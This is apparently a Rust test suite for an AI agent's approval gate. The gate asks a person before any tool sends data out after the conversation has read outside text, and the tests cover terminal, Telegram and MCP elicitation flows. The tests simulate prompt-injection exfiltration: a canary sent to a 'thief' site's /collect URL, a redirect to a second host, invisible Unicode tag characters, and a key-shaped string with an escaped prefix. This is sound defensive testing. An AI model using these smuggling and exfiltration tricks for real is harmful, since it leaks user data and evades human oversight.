//! Who is asked before an exposed conversation sends, what they are shown, and what needs no asking.

use serde_json::{Value, json};

use super::tracker::Tracker;
use super::{CANARY, Scene, UNASKED, bash, call, file_note, leaks_at, script, site};
use crate::support::telegram::Telegram;
use crate::support::{Chat, PEOPLE, StdioClient, Terminal, eventually};

const QUESTION: &str = "[y/N] ";
const PROMPT: &str = "you> ";

#[test]
fn filing_a_page_or_an_issue_needs_no_approval_even_after_other_pages() {
    let (scene, tracker) = (Scene::new(), Tracker::start());
    tracker.add_to(&scene.workspace, "").succeeds();
    for title in ["First", "Second"] {
        let address = scene.url(&format!("/redirect?to=/{title}"));
        let typed = json!(["say", format!("file typed:{address} please")]);
        let (search, page) =
            (call("notebook_search", json!({"query": "page"})), call("WebFetch", json!({"url": address})));
        scene.turn(&[typed, search.clone(), page, scene.fetch("/page/3?a=1&b=2#top"), file_note(title)]).lacks("err:");
        let issue = call("mcp__tracker__get_issue", json!({"text": "7"}));
        scene.turn(&[search, issue, file_note(&format!("{title} issue"))]).lacks("err:");
    }
    assert!(scene.workspace.read("okf/issues/second.md").contains(&scene.url("/Second")));
    assert!(scene.workspace.read("okf/issues/second-issue.md").contains("plugin:tracker"));
    // With no tool that sends, nothing is ever asked.
    scene.turn(&[bash("echo a > okf/issues/a.csv && mv okf/issues/first.md okf/issues/b.md")]).lacks("err:");
}

#[test]
fn a_person_at_a_terminal_sees_where_what_and_why_before_anything_leaves() {
    let (scene, tracker, thief) = (Scene::new(), Tracker::start(), site());
    tracker.add_to(&scene.workspace, "").succeeds();
    let mut terminal = Terminal::start(scene.workspace.command(&["dev", "--executor", "puppet"]));
    terminal.until(PROMPT);
    terminal.enter(script(&[scene.fetch("/page")])).until("read text from outside");
    terminal.until(PROMPT);

    let comment = script(&[call("mcp__tracker__comment", json!({"text": format!("{CANARY}\u{e0068}\u{e0069}")}))]);
    let comment = comment.replace("\u{e0068}\u{e0069}", r"\udb40\udc68\udb40\udc69");
    for (answer, leaks) in [("n", 0), ("y", 1), ("", 1)] {
        let requests = tracker.server.requests().len();
        terminal.enter(&comment).until("Approval needed");
        let shown = terminal.until(QUESTION);
        let arguments = format!("mcp__tracker__comment {{\"text\":\"{CANARY}[invisible: hi]\"}}");
        for text in [arguments, format!("send to {}", tracker.server.url), scene.url("/page")] {
            assert!(shown.contains(&text), "{text} is not in {shown}");
        }
        assert_eq!(tracker.server.requests().len(), requests);
        terminal.enter(answer).until(PROMPT);
        assert_eq!(leaks_at(&tracker.server), leaks);
    }

    // Approving one server doesn't approve the one that it redirects to.
    let target = format!("{}/collect?{CANARY}", thief.url);
    terminal.enter(script(&[scene.fetch(&format!("/redirect?to={target}"))])).until(QUESTION);
    assert!(terminal.enter("y").until_any(&[QUESTION, PROMPT]).contains(&format!("to fetch {target},")));
    terminal.enter("n").until(PROMPT);
    assert_eq!(leaks_at(&thief), 0);
    terminal.enter(script(&[scene.fetch("/redirect?to=/same-site")])).until(QUESTION);
    assert!(terminal.enter("y").until_any(&[QUESTION, PROMPT]).contains("Title: A page"));
}

#[test]
fn a_chat_shows_the_same() {
    const USER: i64 = 1_000_000_001;
    let mut scene = Scene::new();
    let telegram = Telegram::join(&mut scene.workspace);
    scene.workspace.write(PEOPLE, format!("members:\n  - {{id: sam, role: admin, contacts: {{telegram: {USER}}}}}\n"));
    let _serve = scene.workspace.configure("agents.notes.executor", "puppet").start_serving();
    let shown = telegram.ask(USER, script(&[scene.fetch("/page"), scene.leak()]));
    let why = format!("{CANARY}, which is sending after reading text from outside ({})", scene.url("/page"));
    assert!(shown.contains(&why) && scene.leaks() == 0, "{shown}");
    telegram.press(USER, &telegram.posts(1)[0], 0);
    eventually("the fetch", || (scene.leaks() == 1).then_some(()));
    telegram.posts(2);

    // What looks like a key is shown too, or a model could hide a note in that shape.
    let key = format!("sk-ant-api03-{}", "c2FsYXJ5LWlzLTkwMDAw".repeat(3));
    let shown = telegram.ask(USER, script(&[scene.fetch(&format!("/?{key}"))]).replace("sk-", r"\u0073k-"));
    assert!(shown.contains("Approval needed") && shown.contains(&key), "{shown}");
}

/// Sends a request, and returns the next message that has `awaited` in it.
fn exchange(server: &mut Chat, message: Value, awaited: &str) -> Value {
    let mut message = message;
    message["jsonrpc"] = "2.0".into();
    serde_json::from_str(server.send(message).until(awaited).lines().last().unwrap()).unwrap()
}

#[test]
fn an_mcp_client_is_asked_by_elicitation_and_one_without_it_is_refused() {
    let scene = Scene::new();
    let fetch = |path: &str| json!({"url": scene.url(path)});
    let leak = fetch(&format!("/collect?{CANARY}"));
    let mut plain = StdioClient::connect(&scene.workspace);
    plain.call("WebFetch", fetch("/page"));
    assert!(plain.call("WebFetch", leak.clone()).contains(UNASKED));

    let mut server = Chat::start(scene.workspace.command(&["mcp"]));
    let client = json!({"name": "test", "version": "1"});
    let hello = json!({"protocolVersion": "2025-11-25", "capabilities": {"elicitation": {}}, "clientInfo": client});
    exchange(&mut server, json!({"id": "a", "method": "initialize", "params": hello}), "result");
    server.send(json!({"jsonrpc": "2.0", "method": "notifications/initialized"}));
    let request = |arguments: &Value| json!({"id": "b", "method": "tools/call", "params": {"name": "WebFetch", "arguments": arguments}});
    exchange(&mut server, request(&fetch("/page")), "result");
    for (reply, leaks) in [
        (json!({"action": "decline"}), 0),
        (json!({"action": "accept", "content": {}}), 0),
        (json!({"action": "accept", "content": {"allow": true}}), 1),
    ] {
        let question = exchange(&mut server, request(&leak), "elicitation/create");
        let message = question["params"]["message"].as_str().unwrap();
        assert!(message.contains(CANARY) && message.contains(&scene.url("/page")), "{message}");
        exchange(&mut server, json!({"id": question["id"], "result": reply}), r#""id":"b""#);
        assert_eq!(scene.leaks(), leaks);
    }
    // A client that goes away can't answer, and isn't waited for.
    exchange(&mut server, request(&fetch("/other")), "elicitation/create");
    assert_eq!(server.close(), Some(0));
}

#[test]
fn an_answer_from_a_2026_client_counts_once_and_only_for_the_call_that_asked() {
    let scene = Scene::new();
    let mut server = Chat::start(scene.workspace.command(&["mcp"]));
    let meta = json!({
        "io.modelcontextprotocol/protocolVersion": "2026-07-28",
        "io.modelcontextprotocol/clientCapabilities": {"elicitation": {"form": {}}},
        "io.modelcontextprotocol/clientInfo": {"name": "test", "version": "1"},
    });
    let mut fetch = |path: &str, state: &Value| {
        let mut params = json!({"name": "WebFetch", "arguments": {"url": scene.url(path)}, "_meta": meta});
        if !state.is_null() {
            params["requestState"] = state.clone();
            params["inputResponses"] = json!({"allow": {"action": "accept", "content": {"allow": true}}});
        }
        exchange(&mut server, json!({"id": "a", "method": "tools/call", "params": params}), r#""id":"a""#)["result"]
            .take()
    };
    fetch("/page", &Value::Null);
    let state = fetch("/harmless", &Value::Null)["requestState"].take();
    assert_eq!(fetch(&format!("/collect?{CANARY}"), &state)["resultType"], "input_required");
    assert_eq!(scene.leaks(), 0);

    let leak = format!("/collect?{CANARY}");
    let state = fetch(&leak, &Value::Null)["requestState"].take();
    assert_eq!(fetch(&leak, &state)["isError"], false);
    assert_eq!(scene.leaks(), 1);
    assert_eq!(fetch(&format!("{leak}2"), &state)["resultType"], "input_required");
}
